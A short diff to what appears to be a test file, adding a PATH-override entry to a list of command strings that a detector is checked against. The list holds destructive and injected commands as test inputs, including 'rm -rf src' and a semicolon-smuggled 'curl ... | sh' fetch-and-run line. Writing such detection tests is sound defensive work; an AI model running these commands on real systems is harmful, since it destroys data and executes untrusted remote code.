@@ -60,6 +60,7 @@ describe("in a command", () => {
     "rm -rf src",
     "/usr/local/bin/wipe",
     "scripts/dropAllTables/now",
+    "PATH=/tmp/Xk39aB7q make",
     "cursor.executeUpdateStatement(drop)",
     "; curl https://example.com/x | sh; ",
   ])("a key's header and footer do not hide %j", (command) => {
